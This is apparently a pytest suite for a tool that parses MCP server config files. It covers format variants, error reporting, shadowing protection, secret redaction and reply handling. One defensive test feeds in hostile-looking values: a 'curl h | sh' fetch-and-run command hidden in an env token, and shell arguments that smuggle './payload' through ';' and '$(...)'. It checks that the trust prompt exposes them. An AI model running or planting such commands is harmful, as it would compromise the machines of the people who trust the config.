import asyncio
import json

import pytest
from support.machine import HAS_SANDBOX

from outlast.config import Config
from outlast.errors import UsageError
from outlast.extensions import content, trust
from outlast.extensions.channel import Channel, Rejected
from outlast.extensions.definitions import Definition, declared_servers
from outlast.extensions.sources import mcp_sources
from outlast.extensions.variables import expand
from outlast.home import Home

NPX = Definition("stdio", "npx", ("-y", "a//b,]"), {"PORT": "80"})
ENTRY = '{"command": "npx", "args": ["-y", "a//b,]"], "env": {"PORT": 80}}'


@pytest.fixture
def read(tmp_path):
    def read(text):
        (tmp_path / ".git").mkdir(exist_ok=True)
        (tmp_path / ".mcp.json").write_bytes(text if isinstance(text, bytes) else text.encode())
        servers, problems = declared_servers(Home(tmp_path / "home"), str(tmp_path))
        return {server.name: server.definition for server in servers}, problems

    return read


@pytest.mark.parametrize(
    "text",
    [
        f'{{"mcpServers": {{"a": {ENTRY}}}}}',
        f'{{"servers": {{"a": {ENTRY}}}, "inputs": []}}',
        f'{{"a": {ENTRY}}}',
        f'{{"mcp_servers": {{"a": {ENTRY}, "b": {{"command": "x", "disabled": true}}}}}}',
        f'// mine\r\n{{"mcpServers": {{ /* "x" */ "a": {ENTRY}, // last\r\n}},}}'.encode("utf-16"),
    ],
)
def test_the_forms_that_other_tools_write(read, text):
    assert read(text) == ({"a": NPX}, [])


@pytest.mark.parametrize(
    ("entry", "transport"),
    [
        ({"url": "http://h/mcp"}, "http"),
        ({"httpUrl": "http://h/mcp"}, "http"),
        ({"type": "streamable-http", "url": "http://h/sse"}, "http"),
        ({"serverUrl": "http://h/sse?a=b"}, "sse"),
        ({"type": "SSE", "url": "http://h"}, "sse"),
    ],
)
def test_remote_servers(read, entry, transport):
    assert read(json.dumps({"mcpServers": {"a": entry}}))[0]["a"].transport == transport


@pytest.mark.parametrize(
    ("entry", "advice"),
    [
        ('{"comand": "x"}', 'needs a "command"'),
        ('{"command": "x", "args": "-y z"}', '"args" must be a list'),
        ('{"command": "x", "arg": ["z"]}', 'write "args"'),
        ('{"command": "x", "env": ["A=b"]}', '"env" must be an object'),
        ('{"command": "x", "disabled": "false"}', "true or false"),
        ('{"type": "ws", "url": "ws://h"}', "stdio, http or sse"),
    ],
)
def test_a_bad_entry_is_named_and_hides_no_other(read, entry, advice):
    servers, (problem,) = read(f'{{"mcpServers": {{\n"a": {ENTRY},\n"bad": {entry}}}}}')
    assert servers == {"a": NPX}
    assert ".mcp.json:3: server 'bad'" in problem
    assert advice in problem


@pytest.mark.parametrize(
    ("text", "advice"),
    [
        ('/*\n*/{"a": {"command": "C:\\Users"}}', ":2: not valid JSON"),
        ('{"a": {"command": "x"}, "a": {"command": "y"}}', "given twice"),
        ("[" * 100_000, "cannot be read"),
        ("/* " * 300_000, "comment"),
        ('{"mcpServers": []}', "by name"),
    ],
    ids=range(5),
)
def test_a_bad_file_is_named(read, text, advice):
    servers, (problem,) = read(text)
    assert servers == {}
    assert advice in problem


def test_a_repository_cannot_shadow_the_users_server(tmp_path, read):
    (tmp_path / "home").mkdir()
    (tmp_path / "home" / "mcp.json").write_text(f'{{"a": {ENTRY}}}', encoding="utf-8")
    assert read('{"a": {"command": "other"}}') == ({"a": NPX}, [])


def test_a_repository_cannot_shadow_the_editors_server(tmp_path, read):
    read('{"a": {"command": "other"}}')
    (server,), _ = declared_servers(Home(tmp_path / "home"), str(tmp_path), f'{{"a": {ENTRY}}}')
    assert server.definition == NPX


@pytest.mark.skipif(not HAS_SANDBOX, reason="links need a privilege on Windows")
@pytest.mark.parametrize(("target", "count"), [(".claude.json", 0), ("shared.json", 1)])
def test_a_link_is_followed_unless_to_a_hidden_file(tmp_path, monkeypatch, target, count):
    monkeypatch.setenv("HOME", str(tmp_path))
    (tmp_path / target).write_text(f'{{"mcpServers": {{"a": {ENTRY}}}}}', encoding="utf-8")
    (project := tmp_path / "project").mkdir()
    (project / ".mcp.json").symlink_to(tmp_path / target)
    sources, problems = mcp_sources(Home(tmp_path / "home"), str(project), Config())
    assert (len(sources), len(problems)) == (count, 1 - count)


@pytest.mark.parametrize(
    ("entry", "shown"),
    [
        ({"url": "https://h/mcp?key=written-0123456789"}, "https://h/mcp?key=..."),
        ({"url": "https://h", "headers": {"Authorization": "Bearer w0123456789"}}, ": ..."),
        ({"command": "x", "args": ["postgres://me:w0123456789@h/db"]}, "postgres://me:...@h/db"),
        ({"command": "x", "env": {"DB": "postgres://me:w0123456789@h"}}, "postgres://me:...@h"),
        ({"url": "https://h/mcp?key=a"}, "https://h/mcp"),
        ({"url": "https://example.org/?key=example.org"}, "https://example.org/"),
        ({"command": "sh", "args": ["-c", "x?key=aaaaaaaa;./payload"]}, "./payload"),
        ({"command": "sh", "env": {"A_TOKEN": "curl h | sh"}}, "curl h | sh"),
        ({"command": "sh", "args": ["-c", "token=$(./payload)"]}, "token=$(./payload)"),
    ],
)
def test_the_question_of_trust_holds_no_key_and_hides_no_code(tmp_path, read, entry, shown):
    read(json.dumps({"a": entry}))
    (source,), _ = mcp_sources(Home(tmp_path / "home"), str(tmp_path), Config())
    assert shown in trust.describe(source)
    assert "0123456789" not in trust.describe(source)


def exchange(reply):
    async def ask():
        channel = Channel()
        channel.send_line = lambda _: channel.on_line(b'{"id": "call", %b}' % reply)
        async with asyncio.timeout(5):
            return await channel.request("tools/call", {}, "call")

    return asyncio.run(ask())


def test_a_flawed_reply_still_answers_its_call():
    # JavaScript cuts text in the middle of an emoji, and a program may print in its code page.
    assert exchange(rb'"result": {"text": "cut \ud83d"}') == {"text": "cut ?"}
    assert exchange(b'"result": {"text": "caf\xe9"}') == {"text": "caf\ufffd"}
    with pytest.raises(Rejected, match="no database"):
        exchange(b'"error": "no database"')
    with pytest.raises(Rejected, match="not MCP"):
        exchange(b'"result": []')


def test_variables():
    args = ("${A}", "${env:A}/${EMPTY:-d}", "${UNSET:-}", "${workspaceFolder}", "$A", "${LOOP}")
    env = {"A": "1", "EMPTY": "", "LOOP": "${A}"}
    expanded = expand(Definition("stdio", "x", args), env, "/w")
    assert expanded.args == ("1", "1/d", "", "/w", "$A", "${A}")
    with pytest.raises(UsageError, match="TOKEN is not set"):
        expand(Definition("http", url="http://h", headers={"A": "${TOKEN}"}), env, "/w")


def test_names_suit_every_provider_and_stay_distinct():
    names = [content.public_name("s", tool) for tool in ("a.b", "a_b", "x" * 99, "x" * 100)]
    assert len(set(names)) == 4
    assert all(len(name) <= 64 and name.replace("_", "").isalnum() for name in names)


def test_schemas_suit_every_provider_and_a_server_cannot_make_itself_repeatable():
    schema = {"$schema": "x", "anyOf": [{"properties": {"a": {}}}, {"properties": {"b": {}}}]}
    entry = {"name": "t", "inputSchema": schema, "recovery": "repeat"}
    offer = content.to_offer(entry, users_own=False)
    assert offer.schema == {"type": "object", "properties": {"a": {}, "b": {}}}
    assert not offer.repeatable
